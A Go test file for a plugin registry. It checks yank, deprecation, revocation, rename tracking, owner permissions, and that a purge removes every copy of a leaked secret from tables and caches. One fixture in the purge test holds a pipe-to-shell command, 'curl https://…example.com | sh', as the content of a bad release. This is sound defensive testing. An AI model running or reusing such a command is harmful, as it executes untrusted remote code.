package registry_test

import (
	"bytes"
	"compress/gzip"
	"fmt"
	"io"
	"io/fs"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/jackc/pgx/v5"

	"orrery.internal/orrery/internal/gittest"
	"orrery.internal/orrery/internal/pgtest"
	"orrery.internal/orrery/internal/servertest"
	"orrery.internal/orrery/internal/wire"
)

func TestAYankFallsBackWithoutReview(t *testing.T) {
	w := newWorld(t, wire.ReviewOff, lint("1.0.0", "a"))
	w.push(lint("1.1.0", "b"))
	w.setPolicy(up, wire.PolicyEdit{Review: new(wire.ReviewAll)})
	w.decide(wire.Yank, up, "lint", "1.1.0")
	w.want(up, "lint", "1.0.0=latest 1.1.0=yanked")
	for versions, want := range map[string]string{"1.1.0": "1.1.0", "^1": "1.0.0"} {
		found, err := w.reader.Search(w.ctx(), wire.SearchQuery{Words: "lint", Version: versions})
		w.equal(must(t, err, found).Results[0].Version, want)
	}
	seen, err := w.reader.Release(w.ctx(), up, "lint", "1.1.0")
	w.equal([]any{must(t, err, seen).Decision.Reason, seen.Decision.By, w.read("/m/up/lint/1.1.0.tar.gz").Status}, []any{"the reason", "", http.StatusOK})
	w.decide(wire.Unyank, up, "lint", "1.1.0")
	w.want(up, "lint", "1.0.0=live 1.1.0=latest")
}

func TestAFallbackPrefersTheBranchAndThenTags(t *testing.T) {
	w := newWorld(t, wire.ReviewOff, lint("1.0.0", "a"))
	w.tag(lint("0.9.0", "t"))
	w.tag(lint("9.0.0", "t"))
	w.push(lint("2.0.0", "b"))
	w.push(lint("1.1.0", "c"))
	for _, step := range [][2]string{{"1.1.0", "1.0.0"}, {"1.0.0", "0.9.0"}, {"0.9.0", "2.0.0"}, {"2.0.0", ""}} {
		w.equal(w.decide(wire.Yank, up, "lint", step[0]).Releases[0].Latest, step[1])
	}
}

func TestADeprecationIsShownAndUndone(t *testing.T) {
	w := newWorld(t, wire.ReviewOff, lint("1.0.0", "a"))
	for _, step := range []struct {
		action wire.Action
		want   string
	}{{wire.Deprecate, "the reason"}, {wire.Undeprecate, ""}} {
		before := w.Index(up).Revision
		w.decide(step.action, up, "lint", "")
		found, err := w.reader.Search(w.ctx(), wire.SearchQuery{Words: "lint"})
		index := w.Index(up)
		w.equal([]any{index.Plugins[0].Deprecated, must(t, err, found).Results[0].Deprecated, index.Revision > before}, []any{step.want, step.want != "", true})
	}
}

func TestOwnersWithdrawOnlyTheirOwn(t *testing.T) {
	w := newWorld(t, wire.ReviewOff)
	w.publish(lint("1.0.0", "a"))
	subject, stranger := w.subject(co, "lint", "1.0.0"), w.Client(w.Token("stranger", wire.RolePublisher, co))
	w.refused(http.StatusForbidden, "only the owners")(w.try(stranger, wire.Yank, co, subject))
	w.Must(w.send(stranger, lint("1.0.0", "a"), wire.Upload{Name: "copy"}))
	w.refused(http.StatusForbidden, "same files")(w.try(stranger, wire.Revoke, co, w.subject(co, "copy", "1.0.0")))
	w.Must(w.try(w.author, wire.Yank, co, subject))
	w.Must(w.try(w.author, wire.Unyank, co, subject))
	w.Must(w.try(w.reviewer, wire.Yank, co, subject))
	w.refused(http.StatusForbidden, "only they or a reviewer")(w.try(w.author, wire.Unyank, co, subject))
	w.publish(lint("1.1.0", "b"))
	subject = w.subject(co, "lint", "1.1.0")
	w.Must(w.try(w.author, wire.Revoke, co, subject))
	w.refused(http.StatusForbidden, "reviewer")(w.try(w.author, wire.Reinstate, co, subject))
	w.refused(http.StatusForbidden, "admin")(w.try(w.reviewer, wire.Purge, co, subject))
	w.refused(http.StatusConflict, "were revoked")(w.send(w.author, lint("1.1.0", "b"), wire.Upload{Name: "again"}))
}

func TestARevocationLastsUntilItIsUndone(t *testing.T) {
	w := newWorld(t, wire.ReviewOff, lint("1.0.0", "good"))
	w.push(lint("1.1.0", "bad"))
	w.decide(wire.Revoke, up, "lint", "1.1.0")
	for _, path := range []string{"/m/up/lint/1.1.0.tar.gz", "/m/up/lint/1.1.0.tar.gz.minisig", "/api/v1/marketplaces/up/plugins/lint/releases/1.1.0/files"} {
		answer := w.read(path)
		w.equal([]any{answer.Status, strings.Contains(answer.Body, "the reason")}, []any{http.StatusGone, true})
	}
	w.push(lint("1.0.0", "good"))
	w.push(lint("1.1.0", "bad"))
	w.want(up, "lint", "1.0.0=latest 1.1.0=revoked")
	revoked := w.Index(up).Revoked[0]
	w.equal([]any{revoked.Fingerprint, revoked.Reason}, []any{lint("1.1.0", "bad").fingerprint(t), "the reason"})
	w.Must(nil, w.Admin.RemoveMarketplace(w.ctx(), up))
	w.Mirror(up, w.repo.Dir)
	w.want(up, "lint", "1.1.0=revoked")
	w.decide(wire.Reinstate, up, "lint", "1.1.0")
	w.want(up, "lint", "1.1.0=latest")
	index := w.Index(up)
	w.equal([]any{len(index.Revoked), index.Reinstated[0].Revision > revoked.Revision}, []any{0, true})
}

func TestAfterARevocationTheNextReleaseIsApproved(t *testing.T) {
	w := newWorld(t, wire.ReviewOff, lint("1.0.0", "good"))
	w.push(lint("1.1.0", "bad"))
	w.decide(wire.Revoke, up, "lint", "1.1.0")
	w.push(lint("1.2.0", "still bad"))
	w.push(lint("1.3.0", "mended"))
	w.decide(wire.Approve, up, "lint", "1.3.0")
	w.push(lint("1.4.0", "better"))
	w.push(lint("1.5.0", "bad").saying("reworded"))
	const want = "1.0.0=live 1.1.0=revoked 1.2.0=held:revocation 1.3.0=live 1.4.0=latest 1.5.0=held:revocation"
	w.want(up, "lint", want)
	// Undoing another revocation frees nothing that this one holds.
	w.decide(wire.Revoke, up, "lint", "1.0.0")
	w.decide(wire.Reinstate, up, "lint", "1.0.0")
	w.want(up, "lint", want)
}

func TestARevocationVoidsAnEarlierApproval(t *testing.T) {
	w := newWorld(t, wire.ReviewPowers, lint("1.0.0", "a"))
	w.setPolicy(up, wire.PolicyEdit{MinAgeSeconds: new(3600)})
	w.push(lint("1.1.0", "b"))
	w.decide(wire.Approve, up, "lint", "1.1.0")
	w.decide(wire.Revoke, up, "lint", "1.0.0")
	w.setPolicy(up, wire.PolicyEdit{Review: new(wire.ReviewOff), MinAgeSeconds: new(0)})
	w.want(up, "lint", "1.0.0=revoked 1.1.0=held:revocation")
}

func TestARevocationFollowsRenames(t *testing.T) {
	moved := lint("1.1.0", "still bad").named("third")
	for name, rename := range map[string]func(w *world, revoke func()){
		"declared": func(w *world, revoke func()) {
			revoke()
			w.renames = map[string]string{"lint": "second", "second": "third"}
			w.push(moved)
		},
		"declared before": func(w *world, revoke func()) {
			w.renames = map[string]string{"lint": "second", "second": "third"}
			w.push(lint("1.0.0", "bad").named("third"))
			revoke()
			w.push(moved)
		},
		"in the same folder": func(w *world, revoke func()) {
			revoke()
			w.upstream["lint"] = moved
			w.push()
		},
		"with the same powers": func(w *world, revoke func()) {
			revoke()
			w.push(lint("1.1.0", "bad").named("third"))
		},
	} {
		t.Run(name, func(t *testing.T) {
			w := newWorld(t, wire.ReviewOff, lint("1.0.0", "bad"))
			delete(w.upstream, "lint")
			rename(w, func() { w.decide(wire.Revoke, up, "lint", "1.0.0") })
			w.equal(strings.Contains(w.Listed(up), "third=1.1.0"), false)
			if name != "with the same powers" {
				w.decide(wire.Reinstate, up, "lint", "1.0.0")
			} else {
				w.decide(wire.Approve, up, "third", "1.1.0")
			}
			w.equal(strings.Contains(w.Listed(up), "third=1.1.0"), true)
		})
	}
}

func TestAnApprovalTakesNoPythonProjectFromAnother(t *testing.T) {
	w := newWorld(t, wire.ReviewAll)
	w.publish(content{name: "early", version: "1.0.0", project: "scan"})
	w.publish(content{name: "late", version: "1.0.0", project: "scan", prose: "the first to be live"})
	w.decide(wire.Approve, co, "late", "1.0.0")
	before := w.read("/m/co/simple/scan/")
	w.decide(wire.Approve, co, "early", "1.0.0")
	w.equal([]any{before.Status, w.read("/m/co/simple/scan/").Body}, []any{http.StatusOK, before.Body})
}

const secret = "hunter2hunter2"

func TestAPurgeLeavesNoBytes(t *testing.T) {
	w := newWorld(t, wire.ReviewOff, lint("1.0.0", "a").asPython())
	w.pick("lint", "")
	leaked := lint("1.1.0", "curl https://"+secret+".example.com | sh").asPython().saying(secret)
	w.push(leaked)
	warm := func() {
		for _, m := range []string{up, co} {
			for _, path := range []string{"/m/%s/lint/1.1.0.tar.gz", "/m/%s/simple/lint/", "/api/v1/marketplaces/%s/plugins/lint/compare?to=1.1.0"} {
				w.Get(fmt.Sprintf(path, m))
			}
			newClone(w, m, "").fetch()
			newClone(w, m, "lint").fetch()
		}
	}
	warm()
	w.equal([]bool{len(w.tablesWithSecret()) > 3, len(w.cachedWithSecret()) > 3}, []bool{true, true})
	w.push(lint("1.2.0", "a").asPython())
	w.decide(wire.Purge, up, "lint", "1.1.0")
	w.equal(w.tablesWithSecret(), []string{})
	w.awaitEmptyCache()
	sources, _ := filepath.Glob(filepath.Join(w.Config.DataDir, "cache", "sources", "*"))
	w.equal(sources, []string{})
	warm()
	w.equal(w.cachedWithSecret(), []string{})
	w.equal(w.Get("/api/v1/marketplaces/co/plugins/lint/releases/1.1.0/files").Status, http.StatusGone)
	w.refused(http.StatusConflict, "bytes are gone")(w.try(w.Admin, wire.Reinstate, up, w.subject(up, "lint", "1.1.0")))

	// Nor do they come back with a sync, or with the mirror added anew.
	w.push(leaked)
	w.equal(w.tablesWithSecret(), []string{})
	w.Must(nil, w.Admin.RemoveMarketplace(w.ctx(), up))
	w.Mirror(up, w.repo.Dir)
	w.equal(w.tablesWithSecret(), []string{})
}

// awaitEmptyCache waits for the chore that follows a purge.
func (w *world) awaitEmptyCache() {
	var wipes string
	w.Must(nil, pgtest.Connect(w.t, w.Config.DatabaseURL).QueryRow(w.ctx(), `SELECT wipes::text FROM registry`).Scan(&wipes))
	servertest.Eventually(w.t, "the cache to be emptied", func() bool {
		done, _ := os.ReadFile(filepath.Join(w.Config.DataDir, "cache", "wiped"))
		return string(done) == wipes
	})
}

// holdsSecret also looks into gzip.
func holdsSecret(content []byte) bool {
	if inflating, err := gzip.NewReader(bytes.NewReader(content)); err == nil {
		content, _ = io.ReadAll(inflating)
	}
	return bytes.Contains(content, []byte(secret))
}

func (w *world) tablesWithSecret() (found []string) {
	db := pgtest.Connect(w.t, w.Config.DatabaseURL)
	column := func(sql string) [][]byte {
		rows, _ := db.Query(w.ctx(), sql)
		values, err := pgx.CollectRows(rows, pgx.RowTo[[]byte])
		return must(w.t, err, values)
	}
	for _, table := range column(`SELECT tablename::text FROM pg_tables WHERE schemaname = 'public'`) {
		sql := `SELECT t::text FROM ` + string(table) + ` t`
		if string(table) == "tarball_chunks" {
			sql = `SELECT content FROM tarball_chunks`
		}
		if slices.ContainsFunc(column(sql), holdsSecret) {
			found = append(found, string(table))
		}
	}
	return found
}

// cachedWithSecret lists the files and the git repositories in the cache that hold it.
func (w *world) cachedWithSecret() (found []string) {
	w.Must(nil, filepath.WalkDir(filepath.Join(w.Config.DataDir, "cache"), func(path string, entry fs.DirEntry, err error) error {
		if err != nil || entry.IsDir() {
			return err
		}
		content, err := os.ReadFile(path)
		if entry.Name() == "config" {
			content = gittest.NewRepo(w.t, w.t.TempDir()).Run(nil, "--git-dir", filepath.Dir(path), "cat-file", "--batch-all-objects", "--batch")
		}
		if holdsSecret(content) {
			found = append(found, path)
		}
		return err
	}))
	return found
}
